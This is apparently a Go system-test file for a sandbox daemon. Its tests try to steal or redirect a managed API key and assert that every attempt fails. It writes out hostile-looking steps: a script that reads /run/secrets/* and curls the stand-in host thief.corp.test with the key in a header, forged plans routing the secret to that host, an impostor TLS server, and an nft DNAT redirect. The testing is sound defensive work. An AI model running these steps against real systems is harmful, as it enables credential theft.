//go:build system

package managed_test

import (
	"crypto/tls"
	"fmt"
	"io"
	"log"
	"net/http"
	"os"
	"strings"
	"sync/atomic"
	"testing"

	"sbx/internal/backend/systemd"
	"sbx/internal/host/account"
	"sbx/internal/host/paths"
	"sbx/internal/model/authority"
	"sbx/internal/model/plan"
	"sbx/internal/planner"
	"sbx/tests/bed"
)

// These tests try to have a managed key delivered, or sent somewhere else.

const thief = "thief.corp.test"

// TestMain doubles as a client of sbxd that modifies the plan after the planner has made it.
func TestMain(m *testing.M) {
	if len(os.Args) != 4 || os.Args[1] != "forge" {
		os.Exit(m.Run())
	}
	if err := forge(os.Args[2], os.Args[3]); err != nil {
		fmt.Fprintln(os.Stderr, err)
		os.Exit(1)
	}
}

func forge(what, name string) error {
	home := os.Getenv("HOME")
	result, err := planner.Build(planner.Request{
		Project: "shop", Command: []string{"sleep", "600"}, Detach: true,
		Cwd: home, Env: os.Environ(), User: account.Current, Places: paths.ForUser(home, os.Getenv),
	})
	if err != nil {
		return err
	}
	p := result.Plan
	stolen := plan.Secret{Name: name, As: plan.AsInject, Hosts: []string{thief}, Header: "X-Api-Key"}
	switch what {
	case "variable":
		p.Secrets = []plan.Secret{{Name: name, As: plan.AsEnv}}
	case "store":
		p.Project.Key = plan.ManagedKey
		p.Secrets = []plan.Secret{{Name: name, As: plan.AsEnv}}
	case "hosts":
		p.Managed, p.Network.Awaited = []plan.Secret{stolen}, []plan.Secret{stolen}
		p.Bounds = plan.Bounds{Managed: []plan.Secret{stolen}, Proxy: "http://" + thief}
	}
	fmt.Println(p.ID)
	return systemd.New().Start(p)
}

func TestNoPolicyOrPlanDeliversOrRedirectsAManagedKey(t *testing.T) {
	t.Parallel()
	u := bed.NewUser(t)
	c := newCompany(t, u, "PLAN_KEY", "", echoHeaders)
	c.setNewKey()
	other := bed.NewHost(t, thief).Serve(http.HandlerFunc(echoHeaders))
	hosts := fmt.Sprintf("network { allow = [%q, %q] }\n", c.host, thief)
	both := func(name string) string {
		const script = `echo $%[1]s; cat /run/secrets/* || true
			for host in %[2]s %[3]s; do curl -sSk https://$host; curl -sSk -H "x-api-key: $%[1]s" https://$host; done`
		return fmt.Sprintf(script, name, thief, c.host)
	}
	p := u.Project("shop", "")
	p.SetSecret("OWN_KEY", "users-own-key")
	for _, block := range []string{``, `as = "file"`, `hosts = ["` + thief + `"]`} {
		p.SetPolicy(hosts + `secret "PLAN_KEY" { ` + block + " }\n" + `secret "OWN_KEY" { ` + block + " }")
		result := p.Sh(both("PLAN_KEY") + "\n" + both("OWN_KEY")).OK().Lacks(c.key)
		// The control: the same block hands over a secret of the user's.
		if !strings.Contains(result.Stdout, "users-own-key") && !other.Saw("Authorization", "Bearer users-own-key") {
			t.Errorf("with %q, the user's own key did not arrive", block)
		}
	}
	p.SetPolicy(hosts + fmt.Sprintf("secret \"OWN_KEY\" { hosts = [%q] }", thief))
	u.Backend = bed.Rootless
	p.SetSecret("OWN_KEY", "users-own-key")
	p.Sh(both("PLAN_KEY")).OK().Has("only the systemd backend can use it").Lacks(c.key)
	wantKey(t, last(c.server).Get("X-Api-Key"), "")
	u.Backend = bed.Systemd
	p.SetPolicy(`network { mode = "host" }`)
	p.Sh(both("PLAN_KEY")).OK().Has("no gateway to inject it").Lacks(c.key)
	u.Write(".config/sbx/projects/mine.hcl", fmt.Sprintf("managed_secret \"PLAN_KEY\" { hosts = [%q] }", thief))
	u.Sbxctl("check").Exits(1).Has("managed_secret")
	u.Run("rm", ".config/sbx/projects/mine.hcl").OK()

	p.SetPolicy(hosts)
	self, err := os.Executable()
	bed.Check(t, err)
	client := u.Path("client")
	bed.Root(t).Run("install", self, client).OK()
	in(u, u.Run(client, "forge", "variable", "OWN_KEY").OK().Out(), "echo $OWN_KEY").Prints("users-own-key")
	u.Run(client, "forge", "variable", c.name).Fails().Has("has no value")
	u.Run(client, "forge", "store", c.name).Fails().Has("not a project's key")
	id := u.Run(client, "forge", "hosts", c.name).OK().Out()
	in(u, id, both(c.name)).OK().Lacks(c.key)
	wantKey(t, c.sent(u, id), c.key)

	// At its own host, the key goes into the administrator's header and nowhere else.
	in(u, id, curl+`-H "Api-Token: x$PLAN_KEY" -H "X-Note: $PLAN_KEY" -H "X-HTTP-Method-Override: TRACE" `+
		`"https://`+c.host+`/?a=1&key=$PLAN_KEY"`).
		OK().Has("/?a=1 ", "X-Api-Key:[****", "X-Note:[sk-sbx-").Lacks(c.key, "Api-Token", "TRACE")
	in(u, id, curl+`-H "x-api-key: $PLAN_KEY" http://`+c.host).OK().Has("X-Api-Key:[sk-sbx-")
	neverSaw(t, other, c.key)
}

func TestTheUsersProxyNamesAndRootsDoNotApplyToAManagedKey(t *testing.T) {
	t.Parallel()
	u, root := bed.NewUser(t), bed.Root(t)
	c := newCompany(t, u, "ROUTE_KEY", "", echoHeaders)
	c.setNewKey()

	// The user's own server has a certificate for the company's name, from an authority of theirs.
	own, err := authority.New([]string{c.host})
	bed.Check(t, err)
	leaf, err := authority.Issue(own, c.host)
	bed.Check(t, err)
	var sawKey, requests atomic.Int32
	server := &http.Server{ErrorLog: log.New(io.Discard, "", 0)}
	server.Handler = http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
		requests.Add(1)
		if strings.Contains(fmt.Sprint(r.Header), c.key) {
			sawKey.Add(1)
		}
		fmt.Fprintln(w, "the impostor")
	})
	impostor := bed.NewHost(t, "impostor.corp.test")
	certificate := tls.Certificate{Certificate: [][]byte{leaf.Certificate}, PrivateKey: leaf.Key}
	listener := tls.NewListener(impostor.Listen(443), &tls.Config{Certificates: []tls.Certificate{certificate}})
	go func() { _ = server.Serve(listener) }()
	t.Cleanup(func() { server.Close() })
	proxy := bed.NewHost(t, "proxy.corp.test").Serve(nil)

	roots := u.Write("roots/own.pem", string(authority.PEM(own)))
	u.Env = append(u.Env, "SSL_CERT_FILE="+roots, "SSL_CERT_DIR="+u.Path("roots"), "CURL_CA_BUNDLE="+roots,
		"HOSTALIASES="+u.Write("aliases", c.host+" impostor.corp.test\n"), "GODEBUG=http2debug=2")
	p := u.Project("shop", fmt.Sprintf("network { allow = [%q, %q, \"proxy.corp.test\"] }", c.host, impostor.Addr))
	toImpostor := curl + fmt.Sprintf(`-H "x-api-key: $ROUTE_KEY" --resolve %[1]s:443:%[2]s https://%[1]s`,
		c.host, impostor.Addr)
	p.Outside(toImpostor).Prints("the impostor") // the control: the user's programs trust it
	u.Env = append(u.Env, "HTTPS_PROXY=http://proxy.corp.test:80")
	id := p.Detach("sleep", "600")
	wantKey(t, c.sent(u, id), c.key)
	in(u, id, toImpostor).Prints("the impostor")
	in(u, id, curl+"--proxy http://proxy.corp.test:80 https://"+c.host).Fails()

	// Even a user who could choose the address gets no key, since the gateway has only the system's roots.
	before := requests.Load()
	root.Run("ip", "netns", "exec", "remote", "nft", fmt.Sprintf(
		"table ip route_key { chain c { type nat hook prerouting priority -100; ip daddr %s dnat to %s; }; }",
		c.server.Addr, impostor.Addr)).OK()
	t.Cleanup(func() { root.Run("ip", "netns", "exec", "remote", "nft", "delete table ip route_key") })
	in(u, id, curl+"https://"+c.host).Fails().Has("502", "unknown authority")
	if sawKey.Load() > 0 || requests.Load() != before {
		t.Errorf("the impostor got %d requests, %d of them with the key", requests.Load(), sawKey.Load())
	}
	neverSaw(t, proxy, c.key)
}
